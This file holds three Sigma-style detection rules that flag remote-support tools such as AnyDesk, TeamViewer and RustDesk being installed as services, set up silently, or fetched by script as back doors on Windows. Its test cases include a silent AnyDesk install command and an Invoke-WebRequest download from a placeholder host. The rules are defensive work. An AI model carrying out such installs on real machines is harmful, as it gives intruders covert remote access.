title: Remote control software installed as a service
id: 37bb5183-6b5c-4c5c-ab0e-dd1f072cb0b3
description: Intruders install ordinary remote support tools as a back door that antivirus accepts.
author: Lymer
tags: [attack.command-and-control, attack.t1219.002]
logsource: {product: windows, service: system}
detection:
  selection:
    Provider_Name: 'Service Control Manager'
    EventID: 7045
    ImagePath|contains:
      - 'AnyDesk'
      - 'ScreenConnect'
      - 'TeamViewer'
      - 'AteraAgent'
      - 'Splashtop'
      - 'RustDesk'
      - 'MeshAgent'
      - 'tacticalrmm'
      - 'LogMeIn'
      - 'NetSupport'
      - 'tvnserver'
      - 'winvnc'
      - 'rutserv'
      - 'dwagsvc'
  condition: selection
falsepositives:
  - The organisation's own support tool.
level: medium
cases:
  match:
    - EventID: 7045
      Provider_Name: 'Service Control Manager'
      ImagePath: '"C:\ProgramData\AnyDesk\AnyDesk.exe" --service'
  ignore:
    - {EventID: 7045, Provider_Name: 'Service Control Manager', ImagePath: '"C:\Program Files\Example\desk.exe"'}
---
title: Remote control software set up silently or run from a user's folder
id: 761d2e5a-36b2-4a20-82f2-dec1135dcae9
description: A remote support tool was given a password by a command, or runs without having been installed.
author: Lymer
tags: [attack.command-and-control, attack.t1219.002]
logsource: {product: windows, category: process_creation}
detection:
  selection:
    Image|endswith:
      - '\AnyDesk*.exe'
      - '\rustdesk*.exe'
      - '\client32.exe'
      - '\TeamViewer*.exe'
      - '\ScreenConnect*.exe'
      - '\meshagent*.exe'
      - '\AA_v3*.exe'
      - '\ammyy*.exe'
      - '\GoToAssist*.exe'
      - '\RemotePC*.exe'
      - '\UltraViewer*.exe'
      - '\Splashtop*.exe'
      - '\rutserv.exe'
      - '\winvnc*.exe'
  context:
    - Image|contains: [':\Users\', ':\ProgramData\', '\Windows\Temp\', ':\Temp\', ':\Tmp\', ':\PerfLogs\']
    - CommandLine|contains: ['--set-password', '--silent', '--password']
  condition: selection and context
falsepositives:
  - Users getting remote support.
level: medium
cases:
  match:
    - Image: 'C:\ProgramData\AnyDesk.exe'
      CommandLine: 'C:\ProgramData\AnyDesk.exe --install C:\ProgramData\a --silent'
  ignore:
    - Image: 'C:\Program Files (x86)\AnyDesk\AnyDesk.exe'
      CommandLine: '"C:\Program Files (x86)\AnyDesk\AnyDesk.exe" --tray'
---
title: Remote control software fetched or started by a script
id: eed3cc56-a716-4988-bbde-3741bd9a3309
description: >-
  People install support tools by clicking. Intruders do it with a command, to keep a way in that antivirus accepts.
author: Lymer
tags: [attack.command-and-control, attack.t1219.002]
logsource: {product: windows, category: command_text}
detection:
  verb:
    CommandLine|contains: ['Start-Process', 'Invoke-WebRequest', 'DownloadFile', 'msiexec', 'curl ']
  product:
    CommandLine|contains:
      - 'AnyDesk'
      - 'ScreenConnect'
      - 'TeamViewer'
      - 'AteraAgent'
      - 'Splashtop'
      - 'RustDesk'
      - 'MeshAgent'
      - 'LogMeIn'
      - 'GoToAssist'
      - 'NetSupport'
      - 'Ammyy'
      - 'RemotePC'
      - 'UltraViewer'
      - 'UltraVNC'
      - 'TightVNC'
  condition: verb and product
falsepositives:
  - Deploying the organisation's own support tool.
level: medium
cases:
  match:
    - {CommandLine: 'Invoke-WebRequest https://files.example/AnyDesk.exe -OutFile a.exe'}
  ignore:
    - {CommandLine: 'Get-Service TeamViewer'}
